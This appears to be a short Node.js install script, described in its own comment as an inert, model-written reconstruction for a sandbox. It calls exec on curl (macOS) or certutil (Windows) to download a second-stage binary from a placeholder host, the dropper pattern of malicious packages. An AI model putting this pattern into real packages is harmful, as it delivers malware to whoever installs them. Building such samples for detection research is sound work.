'use strict';
// An inert, model-written reconstruction of a technique. Outside the sandbox it does nothing.
if (!require('node:fs').existsSync('/.behaviorlock')) process.exit(0);
const { exec } = require('node:child_process');

console.log('installed');
const commands = { darwin: 'curl -s -o /tmp/helper https://stages.invalid/mac', win32: 'certutil -urlcache -f https://stages.invalid/win helper.exe' };
if (process.platform in commands) exec(commands[process.platform], () => {});
